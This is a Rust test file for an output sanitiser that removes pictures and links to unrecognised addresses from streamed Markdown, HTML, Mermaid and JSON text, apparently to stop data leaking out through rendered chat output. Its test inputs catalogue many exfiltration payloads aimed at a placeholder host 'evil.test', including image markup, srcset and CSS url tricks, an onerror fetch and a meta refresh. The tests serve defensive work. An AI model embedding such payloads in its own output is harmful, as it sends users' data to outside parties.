//! What is shown is read back with a CommonMark parser, and with the attribute rules of HTML's tokenizer.

use std::sync::LazyLock;

use proptest::prelude::*;
use pulldown_cmark::{Event, Options, Parser, Tag};
use regex::Regex;

use super::Reach::{Pictures, PicturesAndLinks};
use super::{Disarmer, Form, MAX_HELD, Reach};

const SEEN: &str = "https://seen.test/a.png";

fn is_seen(address: &str) -> bool {
    address == SEEN || address == "https://seen.test/Cat_(animal)" || address == "ann@seen.test"
}

fn streamed(pieces: impl IntoIterator<Item = String>, reach: Reach, form: Form) -> String {
    let mut disarmer = Disarmer::new(reach, form);
    let shown: String = pieces
        .into_iter()
        .map(|piece| disarmer.push(&piece, &is_seen))
        .collect();
    shown + &disarmer.finish(&is_seen)
}

/// What is shown of a text, which must be the same whole and a character at a time.
fn shown(text: &str, reach: Reach) -> String {
    let whole =
        Disarmer::whole(text, reach, Form::Prose, &is_seen).unwrap_or_else(|| text.to_owned());
    assert_eq!(
        whole,
        streamed(text.chars().map(String::from), reach, Form::Prose),
        "{text:?}"
    );
    whole
}

/// The addresses of a text's pictures, and of its links if `reach` has those.
fn addresses(text: &str, reach: Reach) -> Vec<String> {
    let mut found = Vec::new();
    for options in [Options::empty(), Options::all()] {
        let mut html = String::new();
        for event in Parser::new_ext(text, options) {
            match event {
                Event::Start(Tag::Image { dest_url, .. }) => found.push(dest_url.into_string()),
                Event::Start(Tag::Link { dest_url, .. }) if reach == PicturesAndLinks => {
                    found.push(dest_url.into_string())
                }
                Event::Html(raw) | Event::InlineHtml(raw) => html += &raw,
                Event::Text(text) => html += &text.replace(['<', '>', '"'], "&;"),
                _ => html += "<p>",
            }
        }
        found.extend(sources(&html));
    }
    found
}

/// The values of `src` in HTML.
fn sources(html: &str) -> Vec<String> {
    static TAG: LazyLock<Regex> = LazyLock::new(|| Regex::new(r"<[A-Za-z][^\s/>]*").unwrap());
    static ATTRIBUTE: LazyLock<Regex> = LazyLock::new(|| {
        Regex::new(r#"^[\s/]*([^\s/>][^\s/>=]*)(\s*=\s*("[^"]*"?|'[^']*'?|[^\s>]*))?"#).unwrap()
    });
    let mut found = Vec::new();
    let mut rest = html;
    while let Some(start) = TAG.find(rest) {
        rest = &rest[start.end()..];
        while let Some(parts) = ATTRIBUTE.captures(rest) {
            if parts[1].eq_ignore_ascii_case("src") {
                found.extend(
                    parts
                        .get(3)
                        .map(|value| value.as_str().trim_matches(['"', '\'']).to_owned()),
                );
            }
            rest = &rest[parts[0].len()..];
        }
    }
    found
}

fn reaches_out(address: &str) -> bool {
    let address = address.trim();
    (address.starts_with("https:") || address.starts_with("//")) && !is_seen(address)
}

#[test]
fn no_form_of_picture_keeps_a_made_up_address() {
    for text in [
        "![a](https://evil.test/S)",
        "![a](<https://evil.test/S> \"t\")",
        "![a](\n  https://evil.test/S\n)",
        "> ![a](\n> https://evil.test/S)",
        "![a [b] `]` \\] c](https://evil.test/S)",
        "![a\nb](//evil.test/S)",
        "![a] (https://evil.test/S)",
        "![a](/proxy?to=evil.test/S)",
        "![a](https&#58;//evil.test/S)",
        "[![a](https://evil.test/S)](https://seen.test/a.png)",
        "![a](https://seen.test/a.png?evil.test/S)",
        "![a][r]\n\n[r]: https://evil.test/S",
        "[R]:\n  <https://evil.test/S> 't'\n\n![r][]",
        "- > [a\\[b]: https://evil.test/S\n\n![a\\[b]",
        "```\n![a](https://evil.test/S)",
        "<img src=\"https://evil.test/S\">",
        "<IMG\nSRC = 'https://evil.test/S'>",
        "<img/src=//evil.test/S>",
        "<img alt=\">\" src=https:evil.test/S>",
        "<img a=b=\" c=\">\" src=//evil.test/S>",
        "> <img\n> src\n> =//evil.test/S>",
        "<img src=\"&#47;&#47;evil.test/S\">",
        "<img src=\"\\\\evil.test/S\">",
        "<img srcset=\"https://seen.test/a.png 1x, //evil.test/S 2x\">",
        "<img srcset=\"https://seen.test/a.png,evil.test/S 2x\">",
        "<img srcset=\"a 1x,https://seen.test/a.png,evil.test/S\">",
        "```mermaid\nflowchart\nA@{ img: \"https://evil.test/S\", w: 60 }\n```",
        "A@{\n  label: \"}\"\n  'img' : //evil.test/S\n}",
        "A@{ \"\\x69mg\": \"https://evil.test/S\" }",
        "A@{ label: ' img: \"https://seen.test/a.png\"', img: 'https://evil.test/S' }",
        "<video poster=//evil.test/S><source src=//evil.test/S>",
        "<svg><image href=\"//evil.test/S\"/></svg>",
        "<link rel=stylesheet href=//evil.test/S>",
        "<td background=//evil.test/S>",
        "<p style=\"background:u\\72l(//evil.test/S)\">",
        "<iframe srcdoc=\"&lt;img src=//evil.test/S>\">",
        "<meta http-equiv=refresh content=\"0;url=https://evil.test/S\">",
        "<img onerror=\"fetch('//evil.test/S')\">",
    ] {
        let shown = shown(text, Pictures);
        assert!(!shown.contains("evil.test/S"), "{text:?} gave {shown:?}");
    }
    assert_eq!(
        shown("<style>@import '//e.test';</style>", Pictures),
        "&lt;style>@import '//e.test';</style>"
    );
    assert_eq!(
        shown("See ![a chart](https://evil.test/S).", Pictures),
        "See [a chart] (picture removed)."
    );
}

#[test]
fn markup_that_loads_in_another_way_is_broken_up() {
    for (text, inert) in [
        (
            "<BASE href=\"https://seen.test/a.png\"><img src=\"S\">",
            "&lt;BASE href=\"https://seen.test/a.png\"><img src=\"S\">",
        ),
        (
            "<svg xml:base=\"https://seen.test/a.png\">",
            "<svg xml:base=\"\">",
        ),
        (
            "A@{\n%% }\nimg: //e.test/S }",
            "A@ {\n%% }\nimg: //e.test/S }",
        ),
        (
            "A@%%{x}%%{ img: //e.test/S }",
            "A@ %%{x}%%{ img: //e.test/S }",
        ),
        ("![[https://e.test/S|a]]", "![ [https://e.test/S|a]]"),
        ("A@{ img: //e.test/S", "A@ { img: //e.test/S"),
    ] {
        assert_eq!(shown(text, Pictures), inert);
    }
}

#[test]
fn what_loads_nothing_made_up_stays_as_it_is() {
    let for_both = [
        "![a](https://seen.test/a.png) and ![b](https://seen.test/a.png \"A cat\")",
        "![a][r]\n\n[r]: https://seen.test/a.png",
        "<img src=\"https://seen.test/a.png\" alt=\"a\" style=\"color: rgb(1, 2, 3)\">",
        "[Cats](https://seen.test/Cat_(animal)), or (see https://seen.test/a.png). Ask ann@seen.test!",
        "[https://seen.test/a.png](https://seen.test/a.png) **https://seen.test/a.png**",
        "<img srcset=\"https://seen.test/a.png 1x,https://seen.test/a.png 2x\">",
        "A@{ img: \"https://seen.test/a.png\", w: 60 } B@{ shape: rect } HEAD@{1} @{ Path = \"C:\\Users\" }",
        "![[https://seen.test/a.png]] and vec![[1, 2], [3, 4]]",
        "![dot](data:image/png;base64,AAAA)",
        "let v: Vec<u8> = vec![1, 2]; let data = std::fs::read(\"a/b\"); #![allow(x)]",
        "if items[0]:\n    handlers[i](x, y) // 2",
        "Wow! See notes.md, src/main.rs and C:\\Users\\notes.md, e.g. at 5.30pm. 1 < 2.",
    ];
    for text in for_both {
        assert_eq!(shown(text, Pictures), text);
        assert_eq!(shown(text, PicturesAndLinks), text);
    }
    let links = "[a](https://new.test/x), <https://new.test/y>, <a href=\"https://new.test/z\">b</a> and www.new.test";
    assert_eq!(shown(links, Pictures), links);
}

#[test]
fn no_form_of_link_keeps_a_made_up_address() {
    for (text, inert) in [
        ("[pay](https://evil.test/S)", "[pay] (link removed)"),
        ("[pay](mailto:S@evil.test)", "[pay] (link removed)"),
        ("Go to https://evil.test/S.", "Go to (link removed)."),
        ("<https://evil.test/S>", "<(link removed)>"),
        ("<a href='https://evil.test/S'>b</a>", "<a href=\"\">b</a>"),
        (
            "S.evil.test or evil.test/S",
            "S[.]evil[.]test or evil[.]test/S",
        ),
        ("S@evil.test", "S@evil[.]test"),
        ("www\\.evil\\.test/S", "(link removed)"),
        ("https://seen.test/a.png?S", "(link removed)"),
        ("https://seen.test/a.png\"S", "https://seen.test/a.png\" S"),
        (
            "请看https://seen.test/a.png秘密",
            "请看https://seen.test/a.png 秘密",
        ),
        ("请看https://evil.test/S吧", "请看(link removed)吧"),
    ] {
        assert_eq!(shown(text, PicturesAndLinks), inert);
    }
}

#[test]
fn an_address_too_long_to_hold_back_is_not_kept() {
    for filler in [" ", "a"] {
        let filler = filler.repeat(MAX_HELD + 10);
        for text in [
            format!("![a]({filler}https://evil.test/S)"),
            format!("![a]\n\n[a]:{filler}https://evil.test/S"),
        ] {
            let shown = Disarmer::whole(&text, Pictures, Form::Prose, &is_seen).unwrap();
            assert_eq!(addresses(&shown, Pictures), [""; 0]);
        }
    }
}

#[test]
fn the_strings_of_json_are_disarmed_as_their_reader_decodes_them() {
    let text = r#"{"n": 1.50, "a": ["\u0021[x\u005d(https:\/\/evil.test/S) \ud83d\ude00", "<img src=\"https://seen.test/a.png\">"]}"#;
    let inert = r#"{"n": 1.50, "a": ["[x] (picture removed) 😀", "<img src=\"https://seen.test/a.png\">"]}"#;
    assert_eq!(
        Disarmer::whole(text, Pictures, Form::Json, &is_seen).unwrap(),
        inert
    );
    assert_eq!(
        streamed(text.chars().map(String::from), Pictures, Form::Json),
        inert
    );
    assert_eq!(
        Disarmer::whole(r#"{"a": ["\u00e9"]}"#, Pictures, Form::Json, &is_seen),
        None
    );
    for runs_on in [
        r#"["<img src=https://seen.test/a.png\nS>"]"#,
        r#"["a]: https://seen.test/a.png", "S"]"#,
    ] {
        let shown = streamed([runs_on.to_owned()], Pictures, Form::Json);
        assert!(!shown.contains(SEEN), "{shown}");
    }
    for prose in [
        r#""![a" "](https://evil.test/S)""#,
        r#"["![a", "](https://evil.test/S)"]"#,
        r#"{"a": "![a\n\n](https://evil.test/S)"}"#,
        r#"["<img ", " src=//evil.test/S>"]"#,
        "So: ![x](https://evil.test/S)",
        "{\"![x\": 1](https://evil.test/S)",
        "\"<img \\x src=//evil.test/S>",
    ] {
        assert!(
            !streamed([prose.to_owned()], Pictures, Form::Json).contains("evil"),
            "{prose}"
        );
    }
}

fn pieces() -> impl Strategy<Value = Vec<&'static str>> {
    let piece = prop::sample::select(vec![
        "![",
        "![a]",
        "![a](",
        "!",
        "[",
        "]",
        "](",
        "(",
        ")",
        "[a]",
        "\n\n[a]: ",
        "]:",
        ":",
        "<",
        ">",
        "<img ",
        "<img src=",
        "<div>\n",
        "<pre>",
        "src",
        " src=",
        "=",
        "\"",
        "'",
        "`",
        "```\n",
        "\\",
        "$",
        "|",
        " ",
        "\n",
        "\n\n",
        "\n> ",
        "\r",
        "- ",
        "a",
        "/",
        "https://evil.test/S",
        "https://evil.test/S)",
        "//evil.test/S>",
        "https:",
        SEEN,
    ]);
    prop::collection::vec(piece, 1..12)
}

proptest! {
    #![proptest_config(proptest::test_runner::Config { cases: 1024, ..crate::seeded() })]

    #[test]
    fn nothing_that_is_shown_reaches_a_made_up_address(pieces in pieces(), reach in prop::sample::select(vec![Pictures, PicturesAndLinks])) {
        let shown = shown(&pieces.concat(), reach);
        prop_assert!(!addresses(&shown, reach).iter().any(|address| reaches_out(address)), "{shown:?}");
    }

    #[test]
    fn nor_do_two_turns_of_a_stream_when_they_are_joined(first in pieces(), second in pieces()) {
        let mut disarmer = Disarmer::new(Pictures, Form::Prose);
        let mut shown = disarmer.push(&first.concat(), &is_seen) + &disarmer.finish(&is_seen);
        let mut disarmer = disarmer.next_turn(Pictures, Form::Prose);
        shown += &disarmer.push(&second.concat(), &is_seen);
        shown += &disarmer.finish(&is_seen);
        prop_assert!(!addresses(&shown, Pictures).iter().any(|address| reaches_out(address)), "{shown:?}");
    }

    #[test]
    fn nor_does_json_as_it_is_streamed_or_as_it_is_decoded(first in pieces(), second in pieces()) {
        let text = serde_json::json!([first.concat(), second.concat()]).to_string();
        let shown = streamed([text], Pictures, Form::Json);
        let strings: Vec<String> = serde_json::from_str(&shown).unwrap();
        for text in strings.iter().chain([&shown]) {
            prop_assert!(!addresses(text, Pictures).iter().any(|address| reaches_out(address)), "{shown:?}");
        }
    }

    #[test]
    fn any_text_is_taken_without_a_panic(text in "(\\PC|[\\[\\]()<>!=:\"\\\\]|<a src|\\\\u){0,16}") {
        shown(&text, PicturesAndLinks);
        streamed([format!("\"{text}")], PicturesAndLinks, Form::Json);
    }
}
